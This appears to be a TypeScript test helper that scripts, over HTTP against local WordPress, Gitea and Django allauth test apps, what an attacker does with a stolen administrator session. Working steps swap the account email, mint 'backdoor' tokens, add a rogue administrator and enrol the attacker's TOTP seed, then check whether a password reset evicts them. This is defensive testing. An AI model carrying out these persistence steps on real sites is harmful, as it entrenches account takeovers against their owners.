// What a thief does with an administrator's stolen cookie, over HTTP, in each of three test apps.
import { createHmac } from "node:crypto";
import { readdirSync, readFileSync, rmSync } from "node:fs";
import { join } from "node:path";
import { type Credential, passwordOf } from "../../support/app.ts";
import { expectStatus, HttpClient } from "../../support/http.ts";
import { waitFor } from "../../support/process.ts";
import type { DjangoApp } from "../apps/django.ts";
import * as gitea from "../apps/gitea/credentials.ts";
import type { LiveGitea } from "../apps/gitea.ts";
import { cookieCredential, logIn, type WordPress } from "../apps/wordpress.ts";
import { mailTo } from "../support/php.ts";

export const [OWNER, THIEF, SECOND] = ["alice@example.test", "thief@evil.test", "second@evil.test"];
export const MALLORY = { username: "mallory", email: "mallory@evil.test", password: passwordOf("mallory") };
const NEW_PASSWORD = "A-new-password-for-alice-9";

export interface Theft {
  ways: Credential[];
  /** Uses "forgot password" with every name and address that alice's account ever had. Gives who was mailed. */
  forgotPassword(): Promise<string[]>;
  /** Follows the newest mail to the owner, and signs in with the new password alone. */
  ownerGetsIn(): Promise<boolean>;
}

const way = (name: string, secret: string, works: Credential["works"]) => ({ name, secrets: [secret], works });

/** RFC 6238, with its defaults. */
function totp(base32: string): string {
  const bits = [...base32].map((c) => "ABCDEFGHIJKLMNOPQRSTUVWXYZ234567".indexOf(c).toString(2).padStart(5, "0"));
  const key = Buffer.from((bits.join("").match(/.{8}/g) ?? []).map((byte) => Number.parseInt(byte, 2)));
  const step = Buffer.alloc(8);
  step.writeBigUInt64BE(BigInt(Math.floor(Date.now() / 30_000)));
  const mac = createHmac("sha1", key).update(step).digest();
  return String((mac.readUInt32BE(mac[19] & 15) & 0x7fffffff) % 1e6).padStart(6, "0");
}

export async function robWordPress({ url, folder, php }: WordPress): Promise<Theft> {
  await php('(new WP_User(2))->set_role("administrator");');
  const stolen = (await logIn(url, "alice", passwordOf("alice"))) as HttpClient;
  const headers = { "x-wp-nonce": (await stolen.get("/wp-admin/admin-ajax.php?action=rest-nonce")).text };
  const users = "/?rest_route=/wp/v2/users";
  const post = async (path, json) => expectStatus(await stolen.post(users + path, { headers, json }), 200, 201).json();
  await post("/me", { email: THIEF });
  const { password } = await post("/me/application-passwords", { name: "backdoor" });
  await post("", { ...MALLORY, roles: ["administrator"] });
  const opens = async (name, secret) =>
    (await new HttpClient(url).get(`${users}/me`, { headers: gitea.basic(name, secret) })).status === 200;
  return {
    ways: [
      cookieCredential("cookie", stolen),
      way("token", password, () => opens("alice", password)),
      way("administrator", MALLORY.password, async () => Boolean(await logIn(url, "mallory", MALLORY.password))),
    ],
    async forgotPassword() {
      const before = [OWNER, THIEF].map((address) => mailTo(folder, address).length);
      for (const user_login of ["alice", THIEF, OWNER]) {
        await new HttpClient(url).post("/wp-login.php?action=lostpassword", { form: { user_login } });
      }
      return [OWNER, THIEF].filter((address, at) => mailTo(folder, address).length > before[at]);
    },
    async ownerGetsIn() {
      const rp_key = /key=(\w+)/.exec(mailTo(folder, OWNER).at(-1) ?? "")?.[1] ?? "";
      const owner = new HttpClient(url);
      await owner.get(`/wp-login.php?action=rp&key=${rp_key}&login=alice`);
      await owner.post("/wp-login.php?action=resetpass", {
        form: { rp_key, pass1: NEW_PASSWORD, pass2: NEW_PASSWORD },
      });
      return Boolean(await logIn(url, "alice", NEW_PASSWORD));
    },
  };
}

export async function robGitea({ url, api, server }: LiveGitea): Promise<Theft> {
  await api("PATCH /admin/users/alice", { login_name: "alice", admin: true });
  const stolen = await gitea.logIn(url, "alice");
  const submit = async (path: string, form: Record<string, string>) => {
    await stolen.get("/user/settings");
    const _csrf = decodeURIComponent(stolen.cookies.get("_csrf") ?? "");
    expectStatus(await stolen.post(`/user/settings/${path}`, { form: { ...form, _csrf } }), 303);
  };
  for (const email of [THIEF, SECOND]) await submit("account/email", { email });
  const [{ id }] = await server.query(`select id from email_address where email = '${THIEF}'`);
  await submit("account/email", { _method: "PRIMARY", id: String(id) });

  await submit("applications", { name: "backdoor", "scope-admin": "write:admin", "scope-user": "write:user" });
  const token = /info%3D([0-9a-f]{40})/.exec(stolen.cookie("gitea_flash"))?.[1] ?? "";
  const headers = { authorization: `token ${token}` };
  await gitea.api(url, headers, "POST /admin/users", { ...MALLORY, must_change_password: false });
  await gitea.api(url, headers, "PATCH /admin/users/mallory", { login_name: "mallory", admin: true });

  const enrol = "security/two_factor/enroll";
  const seed = /\b[A-Z2-7]{32,}\b/.exec((await stolen.get(`/user/settings/${enrol}`)).text)?.[0] ?? "";
  await submit(enrol, { passcode: totp(seed) });

  let code = "";
  return {
    ways: [
      way("cookie", stolen.cookie(gitea.SESSION_COOKIE), () => gitea.isSignedIn(stolen.snapshot())),
      way("token", token, async () => (await new HttpClient(url).get("/api/v1/user", { headers })).status === 200),
      way("administrator", seed, async () => gitea.isSignedIn(await gitea.logIn(url, "mallory"))),
    ],
    async forgotPassword() {
      const forgot = (email: string) => new HttpClient(url).post("/user/forgot_password", { form: { email } });
      const mails = () => readFileSync(server.mailbox, "utf8");
      const start = mails().length;
      for (const email of [THIEF, SECOND, OWNER]) for (const each of [email, "spare@example.test"]) await forgot(each);
      // Mail is queued, so the last one shows that all have been delivered.
      await forgot("admin@example.test");
      await waitFor(() => /^To: .*\badmin@/m.test(mails().slice(start)), "the last mail", 20_000);
      const sent = mails()
        .slice(start)
        .replace(/=\r?\n/g, "");
      code = /^To: .*\balice@example[\s\S]*?recover_account\?code=3D(\w+)/m.exec(sent)?.[1] ?? "";
      return [OWNER, THIEF, SECOND].filter((address) => new RegExp(`^To: .*\\b${address}`, "m").test(sent));
    },
    async ownerGetsIn() {
      await new HttpClient(url).post("/user/recover_account", { form: { code, password: NEW_PASSWORD } });
      return gitea.isSignedIn(await gitea.logIn(url, "alice", { password: NEW_PASSWORD }));
    },
  };
}

export const ALLAUTH = [
  'INSTALLED_APPS += ["allauth", "allauth.account", "allauth.headless", "allauth.mfa"]',
  'MIDDLEWARE += ["allauth.account.middleware.AccountMiddleware"]',
  'ROOT_URLCONF = "mysite.allauth_urls"',
  "HEADLESS_ONLY = True",
  'HEADLESS_FRONTEND_URLS = {"account_confirm_email": "/confirm/{key}", "account_reset_password_from_key": "/reset/{key}"}',
  "ACCOUNT_EMAIL_UNKNOWN_ACCOUNTS = False",
  "ACCOUNT_RATE_LIMITS = False",
  "MFA_ALLOW_UNVERIFIED_EMAIL = True",
];

export async function robDjango({ url, folder, query }: DjangoApp): Promise<Theft> {
  await query("update auth_user set is_superuser = true where id = 2");
  const stolen = new HttpClient(url);
  await stolen.get("/admin/login/");
  const call = (method: string, path: string, json?: object) =>
    stolen.request(method, `/allauth/browser/v1/${path}`, {
      json,
      headers: { "x-csrftoken": stolen.cookie("csrftoken") },
    });
  expectStatus(await call("POST", "auth/login", { username: "alice", password: passwordOf("alice") }), 200);

  const seed = (await call("GET", "account/authenticators/totp")).json().meta.secret;
  for (const email of [THIEF, SECOND]) expectStatus(await call("POST", "account/email", { email }), 200);
  expectStatus(await call("PATCH", "account/email", { email: THIEF, primary: true }), 200);
  expectStatus(await call("POST", "account/authenticators/totp", { code: totp(seed) }), 200);

  const admin = async (path: string, form: Record<string, string>) =>
    expectStatus(
      await stolen.post(`/admin/${path}`, { form: { ...form, csrfmiddlewaretoken: stolen.cookie("csrftoken") } }),
      302,
    );
  await admin("authtoken/tokenproxy/add/", { user: "2" });
  const token = /[0-9a-f]{40}/.exec((await stolen.get("/admin/authtoken/tokenproxy/?q=alice")).text)?.[0] ?? "";
  const { username, email, password } = MALLORY;
  const added = await admin("auth/user/add/", {
    username,
    usable_password: "true",
    password1: password,
    password2: password,
  });
  const page = (added.location ?? "").replace("/admin/", "");
  const joined = [...(await stolen.get(`/admin/${page}`)).text.matchAll(/ name="(date_joined_\d)" value="([^"]+)"/g)];
  const rights = { is_active: "on", is_staff: "on", is_superuser: "on" };
  await admin(page, {
    username,
    email,
    ...rights,
    ...Object.fromEntries(joined.map(([, name, value]) => [name, value])),
  });

  const opens = async (client: HttpClient, headers = {}) => (await client.get("/api/me/", { headers })).status === 200;
  const post = (path: string, json: object) => new HttpClient(url).post(`/allauth/app/v1/auth/${path}`, { json });
  const box = join(folder, "mail");
  const mails = () => readdirSync(box).map((file) => readFileSync(join(box, file), "utf8").replaceAll("=\n", ""));
  return {
    ways: [
      way("cookie", stolen.cookie("sessionid"), () => opens(stolen.snapshot())),
      way("token", token, () => opens(new HttpClient(url), { authorization: `Token ${token}` })),
      way("administrator", seed, () => opens(new HttpClient(url), gitea.basic("mallory"))),
    ],
    async forgotPassword() {
      for (const file of readdirSync(box)) rmSync(join(box, file));
      for (const email of [THIEF, SECOND, OWNER]) await post("password/request", { email });
      return [OWNER, THIEF, SECOND].filter((address) => mails().some((mail) => mail.includes(`To: ${address}`)));
    },
    async ownerGetsIn() {
      const key = /\/reset\/(\S+)/.exec(mails().join(""))?.[1];
      await post("password/reset", { key, password: NEW_PASSWORD });
      // With a second factor left, this would answer 401 and ask for a code.
      return (await post("login", { username: "alice", password: NEW_PASSWORD })).status === 200;
    },
  };
}
